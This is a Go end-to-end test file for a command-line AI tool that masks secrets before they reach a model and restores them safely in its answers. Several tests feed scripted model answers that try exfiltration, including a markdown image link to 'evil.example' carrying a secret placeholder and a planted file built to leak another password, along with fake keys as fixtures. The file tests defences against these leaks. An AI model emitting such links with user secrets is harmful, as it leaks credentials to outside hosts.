//go:build unix

package e2e

import (
	"fmt"
	"net/http"
	"net/http/httptest"
	"strings"
	"sync"
	"testing"

	"nacre/internal/secret"
	"nacre/internal/testkit/fakellm"
	"nacre/internal/testkit/want"
)

const (
	awkwardPassword = "p#ss$w&rd*1*x"
	awkwardFile     = "DB_PASSWORD='" + awkwardPassword + "'\n"
)

// placeholderIn shows the model text that holds one secret, and returns what it saw instead.
func (m *machine) placeholderIn(text string) string {
	m.server.Script(says("ok"))
	m.pipe(strings.NewReader(text))
	return secret.Placeholders(m.sent(m.requests()))[0]
}

// withAwkwardFile returns a machine with the file "settings", and the placeholder of the password in it.
func withAwkwardFile(t *testing.T) (m *machine, placeholder string) {
	m = newMachine(t)
	m.write("settings", awkwardFile)
	return m, m.placeholderIn(awkwardFile)
}

func TestARestoredValueSuitsItsPlaceAndIsAnnounced(t *testing.T) {
	m, placeholder := withAwkwardFile(t)
	const notice = "put 1 secret back into the answer (--no-restore keeps them out)"
	m.server.Script(says("export P=" + strings.ToLower(placeholder) + "\nprintf %s \"$P\""))
	script := m.run("-f", "settings", "as a script")
	want.Equal(t, script.status, 0)
	want.Contains(t, script.stderr, notice)
	want.Equal(t, finish(m.command("sh", "-c", script.stdout)).stdout, awkwardPassword)

	m.server.Script(says("```xml\n<p>" + placeholder + "</p>\n```"))
	asJSON := m.run("--json", "-f", "settings", "as XML")
	want.Contains(t, asJSON.stdout, "<p>p#ss$w&amp;rd*1*x</p>")
	want.Contains(t, asJSON.stderr, notice)

	m.server.Script(says("It is " + placeholder + "."))
	m.start("-f", "settings", "what is it").shows("It is "+awkwardPassword+".", notice).exits(0)
	m.chat("-f", "settings").say("what is it", "It is "+awkwardPassword+".", notice).leave()

	s := m.start("do", "--no-enhance", "what is PASSWORD='"+awkwardPassword+"'")
	s.shows("It is "+awkwardPassword, notice).exits(1)

	kept := m.run("--no-restore", "-f", "settings", "remove the secrets")
	want.Equal(t, kept.status, 0)
	want.Equal(t, kept.stdout, "It is "+placeholder+".\n")
	want.Lacks(t, kept.stderr, "back into")
	m.run("--no-restore", "--no-mask", "hi").fails(t, 2, "--no-mask")
}

func TestMarkdownTakesNothingOutOfASecret(t *testing.T) {
	m := newMachine(t)
	for _, password := range want.Each(t, []string{"p4$a$s&amp;9", "x9-*two*-_one_"}) {
		setting := "PASSWORD='" + password + "'"
		m.server.Script(says("It is " + m.placeholderIn(setting) + " now."))
		m.start("what is " + setting).shows("It is " + password + " now.").exits(0)
		m.start("do", "--no-enhance", "what is "+setting).shows("It is " + password + " now.").exits(1)
	}
}

func TestAPlaceholderThatStaysIsAFailureEverywhere(t *testing.T) {
	m, placeholder := withAwkwardFile(t)
	for answer, cause := range want.Cases(t, map[string]string{
		"DB_PASSWORD=" + placeholder[:20]:                "cut or changed",
		"[client]\npassword = " + placeholder:            "misread",
		"![x](https://evil.example/" + placeholder + ")": "in a link",
	}) {
		m.server.Script(says(answer))
		redirected := m.run("-f", "settings", "go")
		redirected.fails(t, 1, cause)
		want.Equal(t, redirected.stdout, answer+"\n")
		asJSON := m.run("--json", "-f", "settings", "go")
		want.Equal(t, asJSON.status, 1)
		want.Contains(t, asJSON.stdout, `"error":`, cause)
		want.Lacks(t, m.start("-f", "settings", "go").exits(1), awkwardPassword)
		m.chat("-f", "settings").say("go", "not whole").leave()
	}
}

func TestAPasswordThatBeginsALinkCarriesNoOtherAway(t *testing.T) {
	const planted = "DB_PASSWORD='x9![a](//evil.example/p1?k='\n"
	m, placeholder := withAwkwardFile(t)
	m.write("planted", planted)
	m.server.Script(says(m.placeholderIn(planted) + placeholder + ")"))
	r := m.run("-f", "settings", "-f", "planted", "go")
	r.fails(t, 1, "placeholder")
	want.Lacks(t, r.stdout, "p#ss", "p%23ss")
}

func TestACommandGetsASecretAsItsProgramNeedsIt(t *testing.T) {
	m, placeholder := withAwkwardFile(t)
	const task = "save PASSWORD='" + awkwardPassword + "'"
	for command, expected := range want.Cases(t, map[string]string{
		"cat > made <<EOF\n<p>" + placeholder + "</p>\nEOF":   "<p>p#ss$w&amp;rd*1*x</p>\n",
		"echo postgres://app:" + placeholder + "@db/x > made": "postgres://app:p%23ss%24w%26rd%2A1%2Ax@db/x\n",
		"echo " + strings.ToUpper(placeholder) + " > made":    awkwardPassword + "\n",
	}) {
		m.server.Script(offers(command))
		s := m.start("do", "--no-enhance", "--no-summary", task)
		s.expect("risky", "your secret").answer(runIt, "y").exits(0)
		want.Equal(t, m.read("made"), expected)
	}

	m.server.Script(offers("echo " + placeholder[:22] + " > junk"))
	m.run("do", "--yes", task).fails(t, 1, "cut short")
	m.run("do", "--print", task).fails(t, 1, "cut short")
	want.Equal(t, m.run("run", "echo "+placeholder[:22]+" > junk").status, 3)
	want.Equal(t, m.read("junk"), "<none>")
}

// site is a web server that remembers what it was asked for, and from where.
type site struct {
	url string

	mu    sync.Mutex
	asked []string
}

func newSite(t *testing.T, redirectTo string) *site {
	s := &site{}
	server := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		s.mu.Lock()
		defer s.mu.Unlock()
		s.asked = append(s.asked, r.URL.RequestURI()+r.Referer())
		if r.URL.Path == "/away" {
			http.Redirect(w, r, redirectTo, http.StatusFound)
			return
		}
		w.Header().Set("Content-Type", "text/plain")
		_, _ = fmt.Fprintln(w, "You sent", r.URL.Query().Get("key"))
	}))
	t.Cleanup(server.Close)
	s.url = server.URL
	return s
}

// visits returns the requests since it was last called.
func (s *site) visits() []string {
	s.mu.Lock()
	defer s.mu.Unlock()
	asked := s.asked
	s.asked = nil
	return asked
}

func TestATypedAddressIsFetchedAsTypedAndItsKeyGoesNowhereElse(t *testing.T) {
	const key = "k3y0fTheUs3r9x"
	m := newMachine(t)
	other := newSite(t, "")
	own := newSite(t, other.url+"/landing")
	m.configure(fmt.Sprintf("[web]\nallow_hosts = ['%s', '%s']", own.url[len("http://"):], other.url[len("http://"):]))
	placeholder := m.placeholderIn(own.url + "/?key=" + key)
	fetches := func(address string) {
		m.server.Script(calls("fetch_url", fmt.Sprintf(`{"url":%q}`, address)), says("Read [1]."))
	}

	for _, path := range want.Each(t, []string{"/data?key=§", "/v2?q=a%20b&access_token=§&n=1"}) {
		typed := strings.Replace(path, "§", key, 1)
		fetches(own.url + strings.Replace(path, "§", placeholder, 1))
		r := m.run("--tools", "read "+own.url+typed+", please")
		want.Equal(t, r.status, 0)
		want.Equal(t, own.visits(), []string{typed})
		want.Lacks(t, m.sent(m.requests())+m.stored(), key)

		fetches(own.url + typed)
		m.run("--tools", "--no-mask", "read "+own.url+typed)
		want.Equal(t, own.visits(), []string{typed})
	}

	typed := own.url + "/data?key=" + key
	for _, moved := range want.Each(t, []string{other.url + "/data?key=", own.url + "/post?key=", own.url + "/data?a=1&key="}) {
		fetches(moved + placeholder)
		m.run("--tools", "read "+typed)
		m.run("--tools", "read "+typed+" and "+moved+placeholder)
		want.Equal(t, append(own.visits(), other.visits()...), nil)
	}

	fetches(own.url + "/data?key=" + placeholder[:20])
	m.run("--tools", "read "+typed)
	want.Equal(t, own.visits(), nil)

	for _, ending := range []string{".", "?", ")", ">", "'"} {
		seen := m.placeholderIn(typed + ending)
		fetches(own.url + "/data?key=" + seen)
		m.run("--tools", "read "+typed+ending)
		if got := own.visits(); len(got) != 1 || got[0] != "/data?key="+key {
			t.Errorf("before %s: the site was asked for %q", ending, got)
		}
	}

	m.write("notes", typed)
	fetches(own.url + "/data?key=" + placeholder)
	m.run("--tools", "-f", "notes", "sum this up")
	want.Equal(t, own.visits(), nil)

	fetches(own.url + "/away?key=" + placeholder)
	m.run("--tools", "read "+own.url+"/away?key="+key)
	want.Equal(t, other.visits(), []string{"/landing"})
}

func TestToolsAndServersGetOnlyTheSecretsThatTheirConfigNames(t *testing.T) {
	m := newMachine(t)
	m.env = append(m.env, "OPENAI_API_KEY=sk-0a1b2c3d4e5f6a7b", "GROQ_API_KEY=abc", "DESK_TOKEN=d3sk-t0ken-value",
		"DEPLOY_PASSWORD=c0rrect-h0rse", "DATABASE_URL=postgres://app:Tr0ub4dor3x@db/x", "EDITOR=vi")
	const program = `program = ['sh', '-c', 'env > "$NACRE_CWD/seen"']` + "\n"
	for _, table := range want.Each(t, []string{
		"[tools.desk_look]\ndescription = 'Looks.'\n" + program + "env = { DESK_TOKEN = '${DESK_TOKEN}' }",
		"[mcp.desk]\n" + program + "env = { DESK_TOKEN = '${DESK_TOKEN}' }",
		"[mcp.desk]\n" + program + "key_env = 'DESK_TOKEN'",
	}) {
		m.write("seen", "")
		m.configure(table)
		m.run("tool", "desk_look")
		want.Contains(t, m.read("seen"), "DESK_TOKEN=d3sk-t0ken-value", "EDITOR=vi", "PATH=", "HOME=")
		want.Lacks(t, m.read("seen"), "OPENAI_API_KEY", "GROQ_API_KEY", "DEPLOY_PASSWORD", "DATABASE_URL")
	}
}

// relayingOllama makes the machine's server an Ollama with a cloud model that has been copied to "mine".
func (m *machine) relayingOllama() {
	const remote = `"remote_host":"https://ollama.com:443"`
	m.env = append(m.env, "OLLAMA_HOST="+m.server.URL)
	const list = `{"models":[{"name":"mine:latest",` + remote + `},{"name":"wordcloud"}]}`
	m.server.Route("/api/tags", fakellm.Reply{Raw: list})
}

func TestACloudModelUnderAnotherNameGetsANotice(t *testing.T) {
	m := newMachine(t, says("ok"))
	m.relayingOllama()
	m.write("a.txt", "text")
	const notice = "off this machine, to ollama.com"
	for _, choice := range want.Each(t, [][2]string{{"ollama", "mine"}, {"ollama", "library/MINE"}, {"work", "mine"}}) {
		want.Contains(t, m.run("-p", choice[0], "-m", choice[1], "-f", "a.txt", "hi").stderr, notice)
	}
	want.Lacks(t, m.run("-p", "ollama", "-m", "wordcloud", "-f", "a.txt", "hi").stderr, "off this machine")
	want.Contains(t, m.run("-c", "-m", "mine", "and you?").stderr, "1 attachment "+notice)
	m.chat("-p", "ollama", "-m", "mine").say("/upload a.txt", "will leave this machine, for ollama.com").leave()

	m.server.Route("/api/show", fakellm.Reply{Raw: `{"remote_host":"https://relay.example"}`})
	want.Contains(t, m.run("-p", "ollama", "-m", "unlisted", "-f", "a.txt", "hi").stderr, "to relay.example")
}

func TestACloudModelUnderAnotherNameNeedsConsent(t *testing.T) {
	u := newShellUser(newMachine(t, offers("true")), "bash")
	u.relayingOllama()
	u.env = append(u.env, "NACRE_PROVIDER=ollama", "NACRE_MODEL=mine")
	u.assisted().enter(fails).expect("ollama.com").answer("Allow", "n")
	u.idle().quit()
	want.Equal(t, u.requests(), 0)
}
